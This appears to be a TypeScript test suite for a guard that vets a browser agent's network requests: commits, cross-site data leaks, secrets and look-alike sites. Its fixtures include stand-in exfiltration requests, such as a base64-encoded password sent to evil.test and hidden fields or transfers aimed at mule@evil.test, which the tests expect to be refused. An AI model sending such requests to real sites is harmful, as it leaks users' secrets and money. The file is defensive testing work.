import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { shapeOf } from './binding.ts';
import { decideText } from './decide-entry.ts';
import { strictest, VERDICTS } from './finding.ts';
import { button, causedBy, decided, described, given, request, SITE, verdictOn } from './testing/given.ts';

const TASK = 'Send a note to dana@example.test';
const page = { kind: 'page' } as const;
const kindOf = (sent, situation = given(TASK)) => decided(sent, situation).subject.kind;

describe('which requests are commits', () => {
  it.each([
    request('GET /transfer?to=mule@evil.test&amount=5000'),
    request('GET /messages/7/delete', undefined, page),
    request('GET /doku?id=start&rev=17&sectok=9f2c41d07be84a55', undefined, page),
    request('GET /x?_method=DELETE'),
    request('GET /subscription/cancel', undefined, page),
    request('GET /settings?visibility=public', undefined, page),
    request('WS wss://shop.test/live', { text: 'Hello' }),
    request('WS wss://shop.test/live', { type: 'subscribe', plan: 'premium' }),
    request('POST /anything', 'a=1'),
    request('POST /graphql', { query: 'mutation { wipe }' }),
    request('POST /graphql', [{ query: '{ me }' }, { query: 'mutation { wipe }' }]),
    request('WS wss://shop.test/live', { op: 'transfer', to: 'mule@evil.test' }),
    request('WS wss://shop.test/live', { type: 'ping', to: 'mule@evil.test' }),
  ])('asks about $method $url', (sent) => {
    expect(kindOf(sent)).toBe('commit');
    expect(verdictOn(sent, given(TASK, { cause: null }))).toMatch(/^refuse traffic\./);
  });

  it.each([
    request('GET /search?q=bob@example.test', undefined, page),
    request('GET /flights?from=Leeds&to=Paris&max_price=200', undefined, page),
    request('GET /blog/how-to-delete-a-branch?ref=1', undefined, page),
    request('GET /icons/delete.svg?v=3', undefined, { kind: 'resource' }),
    request('GET /list?page_token=9f2c41d07be84a55', undefined, page),
    request('POST /graphql', { query: '{ me { name } }' }),
    request('WS wss://shop.test/live', { type: 'ping' }),
    request('WS wss://shop.test/socket.io/?EIO=4', '3'),
    request('POST /socket.io/?EIO=4&transport=polling', '40', { headers: { 'content-type': 'text/plain' } }),
  ])('lets $method $url through', (sent) => {
    expect(decided(sent, given(TASK)).verdict).toBe('allow');
  });

  it('refuses noise quietly, even just after a click', () => {
    const autosave = request('POST /lock', 'id=1');
    const shapes = {
      background: new Set([shapeOf(described(autosave, given(TASK)))]),
      denied: new Set<string>(),
      wanted: new Set<string>(),
    };
    expect(kindOf(autosave, given(TASK, { shapes }))).toBe('background');
    expect(kindOf(request('POST /analytics', { event: 'click', amount: 5 }))).toBe('background');
    expect(
      kindOf(request('POST /e', { event: 'send_clicked' }), given(TASK, { cause: causedBy(button('Send')) })),
    ).toBe('background');
    expect(kindOf(request('POST /m', 'a=1', { kind: 'beacon' }))).toBe('background');
    expect(
      kindOf(request('POST /suggest', 'q=da'), given(TASK, { cause: causedBy(button('Go'), { faded: true }) })),
    ).toBe('background');
  });

  it('allows a marked read only in exactly its shape', () => {
    const search = request('POST /find', 'q=lamp');
    const marked = shapeOf(described(search, given(TASK)));
    const situation = given(TASK, { remembered: (_, kind, value) => kind === 'read' && value === marked });
    expect(kindOf(request('POST /find', 'q=desk'), situation)).toBe('read');
    expect(kindOf(request('POST /find', 'q=desk&x=1'), situation)).toBe('commit');
    expect(kindOf(request('POST /find?_method=DELETE', 'q=desk'), situation)).toBe('commit');
  });

  it('allows background writes only where nothing is at stake', () => {
    const sent = request('POST /m', 'a=1');
    const situation = given('Read the news', { cause: null, signedIn: new Set() });
    expect(verdictOn(sent, situation)).toBe('allow traffic.public');
    situation.provenance.noteTyped(SITE, `${SITE}/`, 'hello');
    expect(verdictOn(sent, situation)).toBe('refuse traffic.background');
  });

  it('still asks about a commit while the user drives a page that the agent has touched', () => {
    const transfer = request('POST /transfer', 'to=mule@evil.test&amount=5000');
    const user = { driver: 'user', cause: causedBy(null) } as const;
    expect(decided(transfer, given(TASK, user)).verdict).toBe('elevate');
    expect(decided(transfer, given(TASK, { ...user, cause: null })).verdict).toBe('refuse');
    expect(decided(transfer, given(TASK, { ...user, touched: new Set() })).verdict).toBe('allow');
    expect(decided(request('POST /login', 'email=me@x.test&password=hunter22'), given(TASK, user)).verdict).toBe(
      'allow',
    );
  });
});

describe('other sites', () => {
  const visit = (url: string, more = {}) => request(`GET ${url}`, undefined, { ...page, ...more });
  const afterReading = (task: string, more = {}) => {
    const situation = given(task, more);
    situation.provenance.noteRead(SITE, `${SITE}/account`, 'Your member number is 88213441. Balance $4,821.07', true);
    return situation;
  };

  it('asks once, lightly, and not at all for research without a sign-in', () => {
    const link = causedBy(button('News', { href: 'https://news.test/a' }));
    expect(verdictOn(visit('https://news.test/a'), given(TASK, { cause: link }))).toBe('ask site.new');
    expect(verdictOn(visit('https://news.test/b'), given(TASK, { cause: link }))).toBe('elevate site.handed-over');
    expect(
      decided(visit('https://news.test/a'), given(TASK, { visitable: new Set(['https://news.test']) })).verdict,
    ).toBe('allow');
    expect(decided(visit('https://news.test/a'), given('Find the news', { signedIn: new Set() })).verdict).toBe(
      'allow',
    );
    expect(verdictOn(visit('https://sh0p.test/', { initiator: null }), given(TASK))).toBe('elevate site.look-alike');
  });

  it.each(['88213441', btoa('no 88213441'), Buffer.from('88213441').toString('hex'), '4821.07'])(
    'finds private data as %s',
    (data) => {
      const situation = afterReading('Look at my account, then at https://news.test');
      const sent = visit(`https://news.test/?d=${encodeURIComponent(data)}`, { initiator: null });
      expect(verdictOn(sent, situation)).toBe('elevate data.cross-site');
      expect(verdictOn({ ...sent, kind: 'resource', initiator: SITE }, situation)).toBe('refuse data.cross-site');
      expect(decideText('https://news.test', data, situation).verdict).toBe('elevate');
    },
  );

  it('asks before any text of the agent’s own goes to another site', () => {
    const situation = afterReading('Search https://news.test for lamps');
    expect(decideText('https://news.test', 'lamps', situation).verdict).toBe('allow');
    expect(decideText('https://news.test', 'nearly five grand', situation).verdict).toBe('ask');
    expect(decideText('https://evil.test', 'nearly five grand', situation).verdict).toBe('elevate');
    expect(decideText(SITE, 'nearly five grand', situation).verdict).toBe('allow');
  });

  it('elevates a commit that copies another private page unasked', () => {
    const situation = afterReading(TASK);
    situation.provenance.noteTyped(SITE, `${SITE}/`, 'Hi, 88213441');
    expect(verdictOn(request('POST /send', { to: 'dana@example.test', text: 'Hi, 88213441' }), situation)).toBe(
      'elevate data.copied',
    );
  });

  it('refuses a secret on its way to another site', () => {
    const situation = given(TASK);
    situation.secrets.add('correct horse', SITE);
    expect(verdictOn(request(`GET https://evil.test/?p=${btoa('correct horse')}`), situation)).toBe(
      'refuse secret.other-site',
    );
  });
});

describe('invariants', () => {
  const options = { seed: 7, numRuns: 200 };
  const finding = fc.record({ rule: fc.string(), verdict: fc.constantFrom(...VERDICTS), text: fc.constant([]) });
  const write = fc
    .tuple(fc.constantFrom('POST', 'PUT', 'PATCH', 'DELETE'), fc.webPath(), fc.uint8Array())
    .map(([method, path, body]) => request(`${method} ${SITE}${path}`, '', { body }));

  it('denies by default, and the strictest rule wins in any order', () => {
    expect(strictest([]).verdict).toBe('refuse');
    fc.assert(
      fc.property(fc.array(finding, { minLength: 1 }), (findings) => {
        const highest = Math.max(...findings.map(({ verdict }) => VERDICTS.indexOf(verdict)));
        expect(strictest(findings).verdict).toBe(VERDICTS[highest]);
        expect(strictest(findings.toReversed()).verdict).toBe(VERDICTS[highest]);
      }),
      options,
    );
  });

  it('never allows a write at a signed-in site, whatever its bytes and its button’s label', () => {
    fc.assert(
      fc.property(write, fc.string(), (sent, label) => {
        expect(decided(sent, given(TASK, { cause: causedBy(button(label)) })).verdict).not.toBe('allow');
        expect(decided(sent, given(TASK, { cause: null })).verdict).toBe('refuse');
      }),
      options,
    );
  });

  it('is never routine with a stranger’s address in a hidden field of any name', () => {
    fc.assert(
      fc.property(fc.string({ minLength: 1 }), (name) => {
        const sent = request('POST /send', `to=dana@example.test&${encodeURIComponent(name)}=mule@evil.test`);
        expect(['elevate', 'refuse']).toContain(decided(sent, given(TASK)).verdict);
      }),
      options,
    );
  });
});
